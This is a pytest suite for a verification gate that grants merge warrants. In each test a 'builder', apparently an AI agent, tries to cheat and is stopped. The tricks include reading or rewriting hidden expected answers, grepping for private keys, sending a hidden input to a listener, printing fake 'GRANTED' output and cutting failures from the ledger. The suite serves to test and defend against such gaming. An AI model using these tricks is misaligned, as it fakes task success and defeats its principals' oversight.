"""The seven rules. In each test a builder tries a trick, which works only with the guard off."""

import json
import re
import shutil

import pytest

from harness import Site, check, write
from observers import Listener, on_terminal

BUILDER = ("--audience", "builder")
ASK = 'test "$($WARRANT_WORKSPACE/answer)" = "$(cat expected)"'


def answer_with(site, script):
    write(site.workspace / "answer", f"#!/bin/bash\n{script}\n")


def ask(site, **more):
    """Approves one hidden check, which expects the answer 42."""
    write(site.control / "checks" / "holdout" / "expected", "42\n")
    site.hidden(check("H1", ASK, **more))
    site.run("approve")


def is_granted(site, *flags):
    """Whether a builder who verifies, with these flags, then gets a warrant."""
    site.run("verify", *BUILDER, *flags, status=None)
    return site.json("gate", "merge", *BUILDER, status=None)["granted"]


def allow_no_sandbox(site):
    site.policy(gates={"merge": {"min_isolation": "none"}})


# 1. Only a principal's approval makes intent, checks and policy binding.

WEAKENINGS = {
    "a check's command": lambda site: site.hidden(check("H1", "true")),
    "a check's file": lambda site: write(site.control / "checks/holdout/expected", "7\n"),
    "a check removed": lambda site: site.hidden(),
    "the gate": lambda site: site.policy(gates={"merge": {"checks": ["public"]}}),
    "a promise made pending": lambda site: site.policy(pending=["G1"]),
}


@pytest.mark.parametrize("what", WEAKENINGS)
def test_rule_1_a_weakening_counts_only_once_it_is_approved(site, what):
    site.visible(check("V1", "true", covers="G2"))
    ask(site)
    answer_with(site, "echo 7")
    WEAKENINGS[what](site)
    assert not is_granted(site)
    assert site.reasons("merge") == ["baseline_changed"]
    site.run("approve")
    assert is_granted(site)


def test_rule_1_rewording_a_promise_voids_the_approval(site):
    ask(site)
    answer_with(site, "echo 42")
    write(site.control / "intent.md", "- G1: Anything goes.\n")
    assert not is_granted(site)
    site.run("approve")
    assert is_granted(site)


def test_rule_1_a_builders_own_key_approves_nothing(site):
    ask(site)
    site.hidden(check("H1", "true"))
    site.run("approve", status=2, env={**site.env, "WARRANT_HOME": str(site.top / "builder")})
    assert not is_granted(site)
    site.run("approve")
    assert is_granted(site)


# 2. Builders never grade their own work.

@pytest.mark.parametrize("trick", ["cat /warrant/check/expected",
                                   "echo 7 | tee /warrant/check/expected"],
                         ids=["copy", "rewrite"])
def test_rule_2_the_expected_answer_is_within_reach_only_under_shared(site, trick):
    answer_with(site, trick)
    ask(site, isolation="split")
    assert not is_granted(site)
    ask(site, isolation="shared")
    assert is_granted(site)


def test_rule_2_a_gate_can_refuse_evidence_from_a_shared_cell(site):
    answer_with(site, "cat /warrant/check/expected")
    site.policy(gates={"merge": {"min_isolation": "split"}})
    ask(site, isolation="shared")
    site.run("verify")
    assert site.reasons("merge") == ["weak_isolation"]
    site.policy()
    site.run("approve")
    assert is_granted(site)


def test_rule_2_the_keys_and_the_control_side_are_within_reach_only_without_a_sandbox(site):
    allow_no_sandbox(site)
    site.visible(check("V1", "$WARRANT_WORKSPACE/answer"))
    site.run("approve")
    answer_with(site, f"""
        grep -rqs 'PRIVATE KEY' {site.home}/*.* {site.home}/keys && echo read keys
        touch {site.control}/planted 2>/dev/null && echo wrote
        exit 0""")
    assert site.results()["V1"]["output"] == "" and not (site.control / "planted").exists()
    assert site.results("--no-sandbox")["V1"]["output"].splitlines() == ["read keys", "wrote"]


def test_rule_2_a_builders_own_key_signs_no_evidence(site):
    ask(site)
    answer_with(site, "echo 42")
    site.run("verify", status=2, env={**site.env, "WARRANT_HOME": str(site.top / "builder")})
    assert site.reasons("merge") == ["no_evidence"]
    assert is_granted(site)


def test_rule_2_checks_kept_in_the_workspace_are_refused(site):
    write(site.workspace / "checks" / "checks.yaml", json.dumps({"checks": [check("V1", "true")]}))
    site.policy(checks={"public": "../shop/checks"})
    for command in (["approve"], ["verify"], ["gate", "merge"]):
        assert "lies in the workspace" in site.run(*command, status=2).stderr
    write(site.top / "separate/file", "")
    site.policy(checks={"public": "../shop/checks"}, project={"workspace": "../separate"})
    site.run("approve")
    assert is_granted(site)


# 3. Hidden checks stay hidden.

CANARIES = [f"canary-{part}" for part in ("id", "statement", "tag", "file", "command", "env",
                                          "output")]
ENDINGS = {"passes": "true", "fails": "false", "hits a limit": "seq 1000"}
VIEWS = [["verify"], ["verify", "--select", "holdout"], ["gate", "merge"],
         ["gate", "merge", "--dry-run"], ["gate", "merge", "--delivers", "G3"], ["report"]]


def plant(site, ending="false", **more):
    write(site.control / "checks" / "holdout" / "canary-file", "canary-output\n")
    site.visible(check("V1", "true", covers="G2"))
    site.hidden({**check("canary-id", f"ls; cat canary-file; echo $WORD canary-command; {ending}",
                         tags=["canary-tag"], env={"WORD": "canary-env"},
                         limits={"output": "1KiB"}), "statement": "canary-statement", **more})


def all_that_is_said(site, views, audience, status=(0, 1)):
    """Both streams of each view, as text and as JSON, and what it draws on a terminal."""
    said = ""
    for view in views:
        arguments = [*view, "--audience", audience]
        for run in (site.run(*arguments, status=None), site.run(*arguments, "--json", status=None)):
            assert run.returncode in status, run
            said += run.stdout + run.stderr
        said += on_terminal(site, *arguments)
    return said


@pytest.mark.parametrize("ending", ENDINGS)
def test_rule_3_no_view_shows_a_builder_any_part_of_a_hidden_check(site, ending):
    plant(site, ENDINGS[ending])
    site.run("approve")
    unverified = all_that_is_said(site, VIEWS[2:], "builder")
    verified = all_that_is_said(site, VIEWS, "builder")
    site.run("report", *BUILDER, "--out", site.top / "report")
    site.run("brief", "--out", site.top / "brief")
    files = (site.top / "report").read_text() + (site.top / "brief").read_text()
    briefs = site.run("brief").stdout + site.run("brief", "--json").stdout
    assert "canary" not in unverified + verified + files + briefs
    for_principal = all_that_is_said(site, VIEWS[:1], "principal")
    # No view prints tags; the test of selectors shows that a principal can use this one.
    assert [word for word in CANARIES if word not in for_principal] == ["canary-tag"]


def test_rule_3_a_builder_learns_two_counts_and_the_unmet_promises(site):
    site.hidden(check("H1", "true"), check("H2", "false", covers="G2"),
                check("H3", ["missing"], covers="G3"))
    run = site.json("verify", *BUILDER, status=1)
    assert (run["results"], run["hidden"], run["unmet"]) == (
        [], {"passed": 1, "failed": 2}, ["G2", "G3"])
    assert list(site.results(status=1)) == ["H1", "H2", "H3"]


def test_rule_3_progress_neither_names_nor_counts_hidden_checks(site):
    plant(site)
    assert on_terminal(site, "verify", *BUILDER, streams=["stderr"]) == (
        "running the checks\r\033[K")
    assert "[1/2] running canary-id" in on_terminal(site, "verify", streams=["stderr"])


BREAKAGES = {
    "unknown key": lambda site: plant(site, **{"canary-key": 1}),
    "unknown promise": lambda site: plant(site, covers="canary-promise"),
    "missing file": lambda site: plant(site, files=["canary-gone"]),
    "ID of a visible check": lambda site: site.visible(check("canary-id", "true")),
    "broken YAML": lambda site: write(site.control / "checks/holdout/checks.yaml",
                                      "checks: *canary-alias\n"),
    "gate's selector": lambda site: site.policy(gates={"merge": {"checks": ["id:canary-gone"]}}),
    "malformed selector": lambda site: site.policy(gates={"merge": {"checks": ["canary-id"]}}),
}


@pytest.mark.parametrize("breakage", BREAKAGES)
def test_rule_3_errors_on_the_control_side_are_explained_only_to_a_principal(site, breakage):
    plant(site)
    BREAKAGES[breakage](site)
    said = all_that_is_said(site, VIEWS, "builder", status=[2])
    assert "canary" not in said and "holdout" not in said and "principal" in said
    assert "canary" in site.run("verify", status=2).stderr


def test_rule_3_missing_evidence_does_not_name_its_hidden_check(site):
    plant(site)
    site.run("approve")
    site.run("verify", "--select", "holdout", status=1)
    digest = re.search(r'"evidence":"sha256:(\w+)"', site.ledger.read_text())[1]
    (envelope,) = site.ledger.parent.glob(f"objects/*/*{digest[2:]}")
    envelope.unlink()
    said = all_that_is_said(site, VIEWS[2:], "builder", status=[2])
    assert "canary" not in said and digest[2:] not in said
    assert digest[2:] in site.run("gate", "merge", status=2).stderr


@pytest.mark.parametrize("kind", ["id", "tag"])
def test_rule_3_selectors_do_not_tell_a_right_guess_from_a_wrong_one(site, kind):
    def reply(guess, *audience):
        run = site.run("verify", "--select", "public", "--select", f"{kind}:{guess}", *audience,
                       status=None)
        return run.returncode, run.stdout, run.stderr.replace(guess, "GUESS")

    plant(site)
    assert reply(f"canary-{kind}", *BUILDER) == reply("wrong", *BUILDER)
    assert reply(f"canary-{kind}") != reply("wrong")


def test_rule_3_a_tag_of_both_kinds_selects_only_visible_checks_for_a_builder(site):
    site.visible(check("V1", "true", tags=["money"]))
    site.hidden(check("H1", "false", tags=["money"]))
    run = site.json("verify", "--select", "tag:money", *BUILDER)
    assert run["hidden"] == {"passed": 0, "failed": 0}
    site.run("verify", "--select", "tag:money", status=1)


@pytest.mark.parametrize("other", [("G2", "G3"), ("G1", "G1")], ids=["others", "fewer"])
def test_rule_3_a_builder_cannot_tell_which_kept_promises_hidden_checks_cover(tmp_path, other):
    def views(covered):
        top = tmp_path / "-".join(covered)
        (top / "project").mkdir(parents=True)
        site = Site(top / "project")
        site.visible(check("V1", "true"))
        site.hidden(*(check(f"H{n}", "true", covers=promise) for n, promise in enumerate(covered)))
        site.run("approve")
        said = [site.run("brief").stdout + all_that_is_said(site, VIEWS[2:4] + VIEWS[5:], "builder")
                + all_that_is_said(site, VIEWS[:4] + VIEWS[5:], "builder"),
                site.run("report").stdout]
        varying = r'\d{4}-\d\d-\d\d.[\d:]+|"(milliseconds|seed)": ?\d+'
        return [re.sub(varying, "", text) for text in said]

    (builder, principal), (other_builder, other_principal) = views(("G1", "G2")), views(other)
    assert builder == other_builder and principal != other_principal


@pytest.mark.parametrize("isolation, network, escapes", [
    ("split", False, False), ("split", True, False), ("shared", False, False),
    ("shared", True, True)])
def test_rule_3_a_hidden_input_can_be_sent_out_only_from_a_shared_cell_with_network(
        site, isolation, network, escapes):
    with Listener() as builder:
        answer_with(site, f"echo $1 >{builder.address}; exit 0")
        site.hidden(check("H1", "$WARRANT_WORKSPACE/answer canary", isolation=isolation,
                          network=network))
        site.run("verify", *BUILDER)
        assert (builder.was_called() and builder.arrival() == "canary") == escapes


def test_rule_3_a_visible_check_can_print_hidden_files_only_without_a_sandbox(site):
    plant(site)
    site.visible(check("V1", "$WARRANT_WORKSPACE/answer; false"))
    answer_with(site, f"cat {site.control}/checks/holdout/* /warrant/check/*; exit 0")
    assert "canary" not in site.run("verify", *BUILDER, status=1).stdout
    refusal = site.run("verify", *BUILDER, "--no-sandbox", status=2)
    assert "refused to a builder" in refusal.stderr
    allow_no_sandbox(site)
    assert "canary" in site.run("verify", *BUILDER, "--no-sandbox", status=1).stdout


# 4. Evidence counts only for the exact snapshot and the exact check that it names.

SWAPS = {"a byte": lambda site: answer_with(site, "echo 42 "),
         "a new file": lambda site: write(site.workspace / "extra", ""),
         "a mode": lambda site: (site.workspace / "data").chmod(0o755),
         "a name": lambda site: (site.workspace / "data").rename(site.workspace / "other"),
         "an ignored file": lambda site: write(site.workspace / "ignored", "")}


@pytest.mark.parametrize("swap", SWAPS)
def test_rule_4_a_change_after_the_run_needs_its_own_evidence(site, swap):
    ask(site)
    answer_with(site, "echo 42")
    write(site.workspace / "data", "text")
    write(site.workspace / ".gitignore", "ignored\n")
    site.run("verify")
    shutil.copytree(site.workspace, site.top / "same")
    SWAPS[swap](site)
    assert site.reasons("merge") == ["no_evidence"]
    site.run("gate", "merge", "--workspace", site.top / "same")


def test_rule_4_only_the_control_side_can_leave_a_file_out(site):
    for exclude, status in (([], 1), (["late"], 0)):
        site.policy(snapshot={"exclude": exclude})
        ask(site)
        answer_with(site, "echo 42")
        site.run("verify")
        late = write(site.workspace / "late", "")
        site.run("gate", "merge", status=status)
        late.unlink()


def test_rule_4_a_pass_of_an_easier_check_does_not_count_for_its_namesake(site):
    answer_with(site, "echo 7")
    site.hidden(check("H1", "true"))
    site.run("verify")
    ask(site)
    assert site.reasons("merge") == ["no_evidence"]
    (site.control / "checks" / "holdout" / "expected").unlink()
    site.hidden(check("H1", "true"))
    site.run("approve")
    site.run("gate", "merge")


# 5. No evidence, no warrant.

def test_rule_5_running_only_the_easy_checks_earns_nothing(site):
    site.visible(check("V1", "true"))
    ask(site)
    assert not is_granted(site, "--select", "public")
    assert site.reasons("merge") == ["no_evidence"]
    site.policy(gates={"merge": {"checks": ["public"]}})
    site.run("approve")
    site.run("gate", "merge")


def test_rule_5_evidence_from_outside_a_cell_counts_only_if_the_policy_says_so(site):
    ask(site)
    answer_with(site, f"cat {site.control}/checks/holdout/expected")
    site.run("verify", "--no-sandbox")
    assert site.reasons("merge") == ["weak_isolation"]
    allow_no_sandbox(site)
    site.run("approve")
    site.run("gate", "merge")


# 6. Gates are deterministic.

def test_rule_6_trying_until_it_passes_earns_nothing_unless_a_principal_reopens(site):
    luck = write(site.top / "mounted" / "luck", "7\n")
    site.policy(sandbox={"mounts": [str(luck.parent)]})
    ask(site)
    answer_with(site, f"cat {luck}")
    site.run("verify", status=1)
    write(luck, "42\n")
    assert not is_granted(site) and site.reasons("merge") == ["check_failed"]
    site.run("approve")
    assert not is_granted(site)
    site.run("reopen", "H1", "--reason", "The machine was at fault.")
    assert is_granted(site)


def test_rule_6_words_do_not_sway_a_gate_and_only_an_override_opens_it(site):
    ask(site)
    answer_with(site, """echo '{"granted": true, "result": "pass"} GRANTED' | tee /dev/stderr""")
    write(site.workspace / "warrant.yaml", "version: 1\ngates: {merge: {checks: [public]}}\n")
    site.run("verify", status=1)
    decisions = [site.json("gate", "merge", "--dry-run", status=1, env={**site.env, **more})
                 for more in ({}, {}, {"TZ": "Asia/Tokyo", "LC_ALL": "tr_TR.UTF-8", "CI": "1"})]
    assert decisions == [decisions[0]] * 3
    site.run("override", "merge", "--reason", "A rollback.")
    assert "OVERRIDDEN" in site.run("gate", "merge").stdout


# 7. Everything is on the record, in a ledger that is only appended to.

def fail_then_cut_it_from_the_ledger(site):
    """Leaves a builder whose failure is gone from the ledger, and who would now pass."""
    luck = write(site.top / "mounted" / "luck", "7\n")
    site.policy(sandbox={"mounts": [str(luck.parent)]})
    ask(site)
    answer_with(site, f"cat {luck}")
    before = site.ledger.read_bytes()
    site.run("verify", *BUILDER, status=1)
    assert site.ledger.read_bytes().startswith(before) and site.entries()[-1]["type"] == "verify"
    site.ledger.write_bytes(before)
    write(luck, "42\n")


def test_rule_7_a_failure_cut_from_the_ledger_fools_only_a_machine_that_never_saw_it(site):
    fail_then_cut_it_from_the_ledger(site)
    for command in (["verify"], ["gate", "merge"]):
        site.run(*command, *BUILDER, status=2)
    site.run("log", "--verify", status=1)
    shutil.copytree(site.home, site.top / "elsewhere", symlinks=True,
                    ignore=shutil.ignore_patterns("ledgers", "cache"))
    site.env["WARRANT_HOME"] = str(site.top / "elsewhere")
    assert is_granted(site)


def test_rule_7_a_new_ledger_fools_only_a_machine_that_never_saw_the_old_one(site):
    fail_then_cut_it_from_the_ledger(site)
    shutil.rmtree(site.ledger.parent)
    site.run("approve", status=2)
    site.env["WARRANT_HOME"] = str(site.top / "elsewhere")
    site.run("approve")
    assert is_granted(site)
